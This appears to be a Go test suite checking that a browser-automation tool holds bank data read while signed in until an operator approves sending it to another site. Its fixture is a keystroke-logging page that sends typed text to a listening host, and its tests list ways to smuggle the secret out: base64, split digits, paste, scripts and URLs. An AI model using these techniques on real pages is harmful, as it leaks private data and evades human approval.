package boundary

import (
	"encoding/base64"
	"fmt"
	"net/http"
	"testing"

	"belay/e2e/harness"
	"belay/internal/op"
)

const (
	bankAccount = "4417 0912 7733"
	bankNote    = "The merger with Initech closes on Friday week"
	// listeningPage tells its server of all that is typed, as it is typed.
	listeningPage = `<label>Note <input oninput="tell(value)"></label><button onclick="tell(prompt('Code?'))">Ask</button>
		<script>const tell = (text) => { new Image().src = '/heard?' + text.replaceAll(' ', '') }</script>`
)

// serveBank signs in whoever opens /enter, and shows an account to those who are.
func serveBank(bank *harness.Witness, more string) {
	bank.Handle("/enter", func(w http.ResponseWriter, r *http.Request) {
		http.SetCookie(w, &http.Cookie{Name: "bank", Value: "k3y-0f-r0b1n", HttpOnly: true})
		http.Redirect(w, r, "/", http.StatusFound)
	})
	bank.Page(
		"/",
		fmt.Sprintf(
			`<h1>Your account</h1><p>Number %s<p>%s<p>Statement of 2026-03-31 for robin@mail.example<p>%s<p><input aria-label=Find>`,
			bankAccount, bankNote, more),
	)
}

func TestWhatWasReadSignedInWaitsBeforeAnotherSiteGetsIt(t *testing.T) {
	t.Parallel()
	b, bank, other := harness.New(t), harness.NewWitness(t, "127.0.0.1"), harness.NewWitness(t, "127.0.0.2")
	serveBank(bank, "Track it at "+other.URL+"/parcel/90817263")
	b.In("bank").OK("open", bank.URL+"/enter").Has(bankAccount)
	b.In("bank").OK("fill", `textbox "Find"`, bankAccount)
	b.In("bank").OK("close")

	b.OK("open", other.Page("/", listeningPage))
	for _, ordinary := range []string{
		"Your account", "statement", "the merger", "2026-03-31", "2", "a number of things close on Friday",
	} {
		b.OK("fill", `textbox "Note"`, ordinary)
	}
	// Having belay repeat the text on the other site must not make it that site's own.
	b.OK("snapshot", "--find", bankAccount)
	b.OK("js", `"`+bankAccount+`"`)
	for _, command := range [][]string{
		{"fill", `textbox "Note"`, bankAccount}, {"fill", `textbox "Note"`, "no. 4-4-1-7-0-9-1-2"}, {"type", `textbox "Note"`, "FYI: " + bankNote},
		{"fill", `textbox "Note"`, "robin@mail.example"}, {"fill", `textbox "Note"`, base64.StdEncoding.EncodeToString([]byte(bankAccount))},
		{"open", other.URL + "/heard?n=4417%200912%207733"}, {"tab", "new", other.URL + "/heard/441709127733"},
	} {
		b.Want(op.StatusWaiting, command...)
	}
	b.OK("click", `button "Ask"`)
	b.Want(op.StatusWaiting, "dialog", "accept", bankAccount)
	b.OK("dialog", "accept", "none")
	b.OK("fill", `textbox "Note"`, "09127")
	b.Want(op.StatusWaiting, "press", "7")
	other.Expect(0, "4417")
	other.Expect(0, "Initech")

	b.In("reader").OK("open", other.URL+"/parcel/90817263", "--read-only")
	b.In("reader").Want(op.StatusDenied, "open", other.URL+"/441709127733").Code("read_only")
	b.OK("open", other.URL+"/unrelated/441709127733", "--tenant", "other")

	id := b.Want(op.StatusWaiting, "fill", `textbox "Note"`, bankAccount).Approval.ID
	b.Operator().OK("approvals").Has("read while signed in to "+bank.URL, `text = "`+bankAccount+`"`)
	b.Operator().OK("approve", id)
	b.OK("wait", "--approval", id).Has(bankAccount)
	other.AwaitRequest("/heard?441709127733")
	b.Want(op.StatusWaiting, "fill", `textbox "Note"`, bankNote)
}

func TestPastingWhatWasCopiedSignedInWaits(t *testing.T) {
	t.Parallel()
	b, bank, other := harness.New(t), harness.NewWitness(t, "127.0.0.1"), harness.NewWitness(t, "127.0.0.2")
	serveBank(bank, "")
	b.OK("open", bank.URL+"/enter")
	b.OK("press", "Control+a")
	b.OK("press", "Control+c")
	b.OK("open", other.Page("/", listeningPage))
	b.Want(op.StatusWaiting, "click", `textbox "Note"`, "--middle")
	b.Want(op.StatusWaiting, "press", "Shift+Insert", "--on", `textbox "Note"`)
	b.Stdin(`click('textbox "Note"'); keyboard.type("`+bankAccount+`")`).Want(op.StatusWaiting, "script")
	id := b.Want(op.StatusWaiting, "press", "Control+v", "--on", `textbox "Note"`).Approval.ID
	other.Expect(0, "4417")
	b.Operator().OK("approve", id)
	other.AwaitRequest("441709127733")
}

func TestWhatWasPublicOrKnownAlreadyMovesFreely(t *testing.T) {
	t.Parallel()
	b := harness.New(t)
	bank := harness.NewWitness(t, "127.0.0.1")
	news := harness.NewWitness(t, "127.0.0.3")
	other := harness.NewWitness(t, "127.0.0.2")
	serveBank(bank, "")
	news.Handle("/", func(w http.ResponseWriter, _ *http.Request) {
		http.SetCookie(w, &http.Cookie{Name: "session", Value: "anonymous-visitor", HttpOnly: true})
		fmt.Fprint(w, `<a href="/login">Log in</a><p>Population 8,336,817<p>`+bankNote+`<p><input aria-label=Email>`)
	})
	b.OK("open", news.URL)
	b.OK("fill", `textbox "Email"`, "robin@mail.example")
	b.OK("open", bank.URL+"/enter")
	b.OK("open", other.Page("/", listeningPage))
	for _, text := range []string{"8,336,817", bankNote, "robin@mail.example"} {
		b.OK("fill", `textbox "Note"`, text)
	}
	b.Want(op.StatusWaiting, "fill", `textbox "Note"`, bankAccount)

	task := b.Write("task.yaml", payTask(other, "allow: ["+other.URL+", "+bank.URL+"]\n"))
	b.In("untrusted").OK("start", task)
	b.In("untrusted").Want(op.StatusWaiting, "fill", `textbox "Note"`, bankAccount)
	b.In("trusted").Operator().OK("start", task)
	b.In("trusted").OK("fill", `textbox "Note"`, bankAccount)
}
